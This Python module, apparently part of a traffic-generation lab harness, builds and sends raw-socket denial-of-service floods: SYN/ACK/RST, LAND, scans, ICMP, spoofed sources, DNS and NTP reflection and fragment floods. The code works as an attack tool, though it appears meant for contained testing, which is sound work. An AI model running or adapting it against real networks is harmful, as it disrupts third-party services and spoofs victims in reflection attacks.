"""Floods in the manner of hping3: packets are built beforehand, and sent from a raw socket."""

import itertools
import random
import socket
import struct
from collections.abc import Callable, Iterator
from contextlib import suppress
from ipaddress import ip_address
from typing import Any

from dpkt import icmp, icmp6, ip, ip6, tcp, udp

from traffic_gen import services
from traffic_gen.containment import Surroundings
from traffic_gen.pacing import batches
from traffic_gen.stream import ATTACK_TTL, Outcome, Stream

_MTU = 1500
_POOL, _POOL_OF_VARIED = 512, 16384
_TCP_FLAGS = {
    "syn": [tcp.TH_SYN],
    "land": [tcp.TH_SYN],
    "scan": [tcp.TH_SYN],
    "ack": [tcp.TH_ACK],
    "rst": [tcp.TH_RST],
    "odd-flags": [0, tcp.TH_FIN | tcp.TH_PUSH | tcp.TH_URG, tcp.TH_SYN | tcp.TH_FIN, tcp.TH_FIN],
}
# The service asked, and the packets and bytes that each request draws.
_REFLECTIONS = {"dns-reflection": (services.DNS, 1, 3000), "ntp-reflection": (services.NTP, 6, 440)}


def flags_of(stream: Stream) -> int:
    return int(random.Random(stream.seed).choice(_TCP_FLAGS.get(stream.kind, [0])))


def protocol_of(stream: Stream) -> int:
    if stream.kind in _TCP_FLAGS:
        return socket.IPPROTO_TCP
    if stream.kind == "icmp":
        return socket.IPPROTO_ICMPV6 if stream.is_ipv6 else socket.IPPROTO_ICMP
    if stream.kind == "protocol":
        return random.Random(stream.seed).choice(services.UNSPOKEN_PROTOCOLS)
    return socket.IPPROTO_UDP


def prepare_attack(stream: Stream, host: Surroundings) -> Callable[[Outcome], None]:
    varied = stream.kind == "scan" or "random" in stream.sources
    wanted = max(_POOL_OF_VARIED if varied else _POOL, len(stream.targets) * len(stream.sources))
    if stream.rate:
        wanted = min(wanted, int(stream.rate * stream.seconds) + 1)
    pool = itertools.cycle(list(itertools.islice(packets(stream, host), wanted)))
    family = socket.AF_INET6 if stream.is_ipv6 else socket.AF_INET
    raw = socket.socket(family, socket.SOCK_RAW, socket.IPPROTO_RAW)
    raw.setsockopt(socket.SOL_SOCKET, socket.SO_BROADCAST, 1)
    raw.setsockopt(socket.SOL_SOCKET, socket.SO_BINDTODEVICE, host.interface.encode())
    raw.setblocking(False)

    def send(outcome: Outcome) -> None:
        with raw:
            for count in batches(stream):
                with suppress(OSError):  # a full queue costs the rest of the batch
                    for packet, address in itertools.islice(pool, count):
                        raw.sendto(packet, address)
                        outcome.sent += 1

    return send


def packets(stream: Stream, host: Surroundings) -> Iterator[tuple[bytes, tuple[str, int]]]:
    """The stream's packets, each with where it goes. The same seed gives the same packets."""
    draw = random.Random(stream.seed)
    flags = flags_of(stream)
    sources = stream.sources or (host.own_address_for(stream.targets[0]),)
    routes = itertools.product(stream.targets, sources, stream.via or [None])
    for number, (target, source, reflector) in enumerate(itertools.cycle(routes)):
        if source == "random":
            subnet = host.subnet_of(target)
            source = str(subnet[draw.randrange(1, subnet.num_addresses - 1)])
        if reflector or stream.kind == "land":
            source = target
        destination = reflector or target
        segment = _segment(stream, flags, number, draw)
        for packet in _datagrams(stream, source, destination, segment, draw):
            yield packet, (destination, 0)


def _segment(stream: Stream, flags: int, number: int, draw: random.Random) -> Any:
    payload = bytes(stream.size or 0)
    source_port = draw.randrange(1024, 32768)  # below the range that the hosts' sockets use
    port = services.CLOSED if stream.port is None else stream.port
    if stream.kind in _TCP_FLAGS:
        return tcp.TCP(
            sport=port if stream.kind == "land" else source_port,
            dport=number % 65535 + 1 if stream.kind == "scan" else port,
            seq=draw.getrandbits(32),
            ack=draw.getrandbits(32),
            flags=flags,
            data=payload,
        )
    if stream.kind == "icmp":
        echo = struct.pack("!HH", source_port, number % 65536) + payload
        return icmp6.ICMP6(type=128, data=echo) if stream.is_ipv6 else icmp.ICMP(type=8, data=echo)
    if stream.kind == "protocol":
        return payload
    if stream.kind in _REFLECTIONS:
        port, count, size = _REFLECTIONS[stream.kind]
        payload = services.REQUEST.pack(count, stream.size or size, True).ljust(32, b"\0")
    return udp.UDP(sport=source_port, dport=port, ulen=8 + len(payload), data=payload)


def _datagrams(
    stream: Stream, source: str, destination: str, segment: Any, draw: random.Random
) -> Iterator[bytes]:
    """The segment in IP packets: one, or its fragments if it is too big for the link."""
    protocol = protocol_of(stream)
    ends = {"src": ip_address(source).packed, "dst": ip_address(destination).packed}
    identity = draw.randrange(1, 65536)

    def wrap(data: Any, offset: int = 0, more: bool = False) -> bytes:
        if not stream.is_ipv6:
            header = ip.IP(**ends, p=protocol, ttl=ATTACK_TTL, id=identity, data=data)
            header.offset, header.mf = offset, more
            return bytes(header)
        following = protocol
        if offset or more:
            data = struct.pack("!BxHI", protocol, offset | more, identity) + data
            following = socket.IPPROTO_FRAGMENT
        return bytes(ip6.IP6(**ends, nxt=following, hlim=ATTACK_TTL, plen=len(data), data=data))

    whole = wrap(segment)
    header_bytes = 40 if stream.is_ipv6 else 20
    body = whole[header_bytes:]
    room = (_MTU - header_bytes - 8) // 8 * 8
    if stream.kind == "fragments":
        # Middle pieces only: the receiver holds each one, waiting for the rest.
        yield wrap(body[: min(len(body) // 8 * 8, room)], offset=room, more=True)
    elif len(whole) <= _MTU:
        yield whole
    else:
        for offset in range(0, len(body), room):
            yield wrap(body[offset : offset + room], offset, offset + room < len(body))
